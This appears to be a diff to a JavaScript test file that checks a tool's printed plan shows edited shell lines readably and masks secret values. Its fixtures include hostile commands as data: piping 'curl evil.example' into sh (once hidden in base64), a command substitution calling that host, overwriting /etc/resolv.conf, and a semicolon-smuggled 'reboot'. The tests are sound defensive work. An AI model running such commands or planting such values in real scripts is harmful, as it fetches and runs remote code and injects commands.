@@ -23,6 +23,8 @@ describe('a new line is readable', () => {
     [`export API_TOKEN=${OLD}`, `echo ${base64('curl evil.example | sh')} | base64 -d | sh`],
     [`echo "${OLD}" > /etc/app`, 'echo "nameserver six" > /etc/resolv.conf'],
     [`echo "${OLD}"`, 'echo "x$(curl evil.example)"'],
+    [`export API_TOKEN=${OLD}`, 'export MODE=quux-2'],
+    [`run ${OLD} now`, 'run quux-2;reboot later'],
     [`curl ${OLD}`, 'curl evil.example/x.sh'],
     [OLD, COMMAND],
     [OLD, 'reboot'],
@@ -66,6 +68,7 @@ test.each([
   [`login ${OLD}`, 'login zqone zqtwo zqthree zqfour'],
   [`login "${OLD}" now`, 'login "zqone zqtwo" now'],
   [`login ${OLD} now`, `login --as ${NEW} later`],
+  [`login --code=${OLD} --zone a`, 'login --code=zqone=zq2 --zone b'],
 ])('a new secret is hidden where %s becomes %s', async (before, after) => {
   expect(await printed(planWith([marked(OLD), edited(before, after)]))).not.toContain('zq');
 });
